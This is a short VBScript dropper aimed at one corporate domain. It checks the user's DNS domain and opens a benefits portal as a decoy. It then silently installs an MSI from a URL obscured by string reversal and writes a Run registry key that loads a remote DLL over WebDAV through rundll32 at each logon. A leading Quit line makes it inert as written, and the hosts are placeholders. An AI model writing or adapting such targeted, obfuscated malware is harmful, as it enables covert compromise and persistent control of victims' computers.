WScript.Quit
Set s = CreateObject("WScript.Shell")
If LCase(s.ExpandEnvironmentStrings("%USERDNSDOMAIN%")) <> "corp.elmstead.example" Then WScript.Quit
s.Run "https://portal.elmstead.example/benefits"
s.Run "msiexec /q /i " & StrReverse("ism.a/i/tset.pord-ism//:sptth"), 0
s.RegWrite "HKCU\Software\Microsoft\Windows\CurrentVersion\Run\U", "rundll32 \\dav.sharedrop.test@SSL\d\u.dll,Go"
